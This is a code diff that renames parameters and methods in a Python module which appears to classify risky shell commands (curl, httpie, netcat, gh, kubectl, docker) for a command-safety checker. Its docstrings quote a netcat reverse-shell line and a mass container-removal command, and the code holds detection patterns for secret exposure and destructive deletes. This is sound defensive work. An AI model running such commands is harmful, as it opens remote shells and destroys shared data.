@@ -11,52 +11,54 @@ from hdr.shell.options import options_of, parse_options, tail
 from hdr.util.hints import Sequence
 
 
-def plan_curl(call: Invocation) -> None:
-    options = call.parse_fully()
-    call.state.shows_content |= call.command.output_shown and not options.has("-o", "--output", "-O")
+def plan_curl(invocation: Invocation) -> None:
+    options = invocation.parse_and_set_flags()
+    invocation.state.shows_content |= invocation.command.output_shown and not options.has(
+        "-o", "--output", "-O"
+    )
     addresses = options.operands + options.values("--url")
     if options.value("-X", "--request").upper() == "DELETE" and not options.has("--help"):
-        _plan_delete_request(call, addresses)
+        _plan_delete_request(invocation, addresses)
     for word in addresses + options.values("-x", "--proxy"):
-        call.request(word)
+        invocation.request(word)
     for word in options.values(*word_list("curl_data_options")):
         name, at, _ = word.text.partition("@")
         if at and (not name or name.isidentifier()):
-            call.read(tail(word, len(name) + 1), sent=True)
+            invocation.read(tail(word, len(name) + 1), sent=True)
     for word in options.values("-F", "--form"):
         value = word.text.partition("=")[2]
         if value.startswith(("@", "<")):
-            call.read(Word(value[1:].partition(";")[0].strip('"'), source=word.source), sent=True)
+            invocation.read(Word(value[1:].partition(";")[0].strip('"'), source=word.source), sent=True)
     saved = options.values(*word_list("curl_output_options"))
     if options.has("-O", "--remote-name", "--remote-name-all"):
         saved += [Word(os.path.basename(url.text.partition("?")[0]), source=url.source) for url in addresses]
     folder = options.value("--output-dir")
     for word in saved:
         if word.text != "-":
-            call.write(Word(os.path.join(folder, word.text), source=word.source), "replace")
+            invocation.write(Word(os.path.join(folder, word.text), source=word.source), "replace")
 
 
-def plan_httpie(call: Invocation) -> None:
-    options = call.parse_fully()
+def plan_httpie(invocation: Invocation) -> None:
+    options = invocation.parse_and_set_flags()
     if options.operands and options.operands[0].text == "DELETE" and not options.has("--help"):
-        _plan_delete_request(call, options.operands[1:])
+        _plan_delete_request(invocation, options.operands[1:])
     operands = [word for word in options.operands if not (word.text.isalpha() and word.text.isupper())]
     if operands:
-        call.request(operands[0])
+        invocation.request(operands[0])
     for word in operands[1:]:
         name, at, _ = word.text.partition("@")
         if at and not set(name.rstrip(":=")) & set(":="):
-            call.read(tail(word, len(name) + 1), sent=True)
+            invocation.read(tail(word, len(name) + 1), sent=True)
 
 
-def _plan_delete_request(call: Invocation, urls: Sequence[Word]) -> None:
+def _plan_delete_request(invocation: Invocation, urls: Sequence[Word]) -> None:
     for url in urls:
         host, _, path = url.text.rpartition("://")[2].partition("/")
         if host.endswith(word_list("elasticsearch_ports")) and "/" not in path.strip("/"):
-            call.act("data.wipe", f"DELETE /{path}")
+            invocation.add_action("data.wipe", f"DELETE /{path}")
             return
         if host.endswith(word_list("provider_hosts")) and not _is_minor_resource(path):
-            call.act("infra.delete-request", url.source)
+            invocation.add_action("infra.delete-request", url.source)
             return
 
 
@@ -64,20 +66,20 @@ def _is_minor_resource(path: str) -> bool:
     return any(part in word_list("minor_resources") for part in path.partition("?")[0].split("/")[3:])
 
 
-def plan_socket(call: Invocation) -> None:
+def plan_socket(invocation: Invocation) -> None:
     """`nc -e /bin/sh HOST` runs whatever the other end sends."""
-    options = call.options()
+    options = invocation.options()
     commands = [word.text for word in options.values("-e", "-c", "--exec", "--sh-exec")]
     addresses = [word.text.partition(":") for word in options.operands]  # socat's `EXEC:sh`
     commands += [command for kind, _, command in addresses if kind.upper() == "EXEC"]
     names = [command.replace(",", " ").partition(" ")[0].rpartition("/")[2] for command in commands]
     if any("shell" in built_in_catalogue().find(name).traits for name in names):
-        call.act("network.run-download", "a network connection")
+        invocation.add_action("network.run-download", "a network connection")
 
 
-def plan_forge(call: Invocation) -> None:
+def plan_forge(invocation: Invocation) -> None:
     """Plan gh and glab: requests that delete, forced checkouts, and files that are sent as text."""
-    options = call.options()
+    options = invocation.options()
     operands = [word.text for word in options.operands]
     if operands[:1] == ["api"] and operands[1:]:
         path = options.operands[1]
@@ -86,35 +88,37 @@ def plan_forge(call: Invocation) -> None:
         queries = " ".join([field.replace(" ", "") for field in fields if "mutation" in field])
         mutations = [name for name in word_list("deleting_mutations") if f"{name}(" in queries]
         if path.text == "graphql" and mutations:
-            call.act("infra.delete-request", mutations[0])
+            invocation.add_action("infra.delete-request", mutations[0])
         elif deletes or ("force=true" in fields and "/git/refs/" in path.text):
-            call.act("infra.delete-request", path.source)
+            invocation.add_action("infra.delete-request", path.source)
     if (operands[:2] == ["pr", "checkout"] or operands[:1] == ["co"]) and options.has("-f", "--force"):
-        call.treat_as([Word("git"), Word("checkout"), Word("--force")])
+        invocation.treat_as([Word("git"), Word("checkout"), Word("--force")])
     for word in options.values("-F", "--body-file", "--notes-file", "--input"):
-        call.read(Word(word.text.rpartition("=@")[2]), sent=True)
+        invocation.read(Word(word.text.rpartition("=@")[2]), sent=True)
 
 
-def plan_kubernetes(call: Invocation) -> None:
-    options = call.options()
+def plan_kubernetes(invocation: Invocation) -> None:
+    options = invocation.options()
     verb, *targets = [word.text for word in options.operands] or [""]
     layout = options.value("-o", "--output")
     shows_data = layout in ("yaml", "json") or ".data" in layout
     if verb == "get" and shows_data and targets and targets[0].partition("/")[0] in ("secret", "secrets"):
         from hdr.effects.exposure import report_secret
 
-        report_secret(call, "a cluster's secret")
+        report_secret(invocation, "a cluster's secret")
     if verb != "delete" or (options.has("--dry-run") and options.value("--dry-run") != "none"):
         return
     kinds = {target.partition("/")[0] for target in targets if "/" in target} or set(targets[:1])
     is_harmless = bool(kinds) and kinds.issubset(word_list("disposable_cluster_kinds"))
     if not is_harmless or options.has("--all", "-A", "--all-namespaces"):
-        call.act("infra.cluster-delete", " ".join([word.source for word in options.operands[1:4]]))
+        invocation.add_action(
+            "infra.cluster-delete", " ".join([word.source for word in options.operands[1:4]])
+        )
 
 
-def plan_containers(call: Invocation) -> None:
+def plan_containers(invocation: Invocation) -> None:
     """`docker rm -f $(docker ps -aq)` removes other people's containers too."""
-    operands = options_of(call.program, call.words, end_after=0).operands
+    operands = options_of(invocation.program, invocation.words, end_after=0).operands
     if operands and operands[0].text == "container":
         operands = operands[1:]
     if not operands or operands[0].text not in ("rm", "rmi"):
@@ -122,7 +126,9 @@ def plan_containers(call: Invocation) -> None:
     options = parse_options(operands[1:])
     sources = [word.origin[-1] for word in options.operands if word.origin]
     if (options.has("-a", "--all") or any(map(_lists_all_containers, sources))) and not options.has("--help"):
-        call.act("infra.every-container", "every image" if operands[0].text == "rmi" else "every container")
+        invocation.add_action(
+            "infra.every-container", "every image" if operands[0].text == "rmi" else "every container"
+        )
 
 
 def _lists_all_containers(command: Command) -> bool:
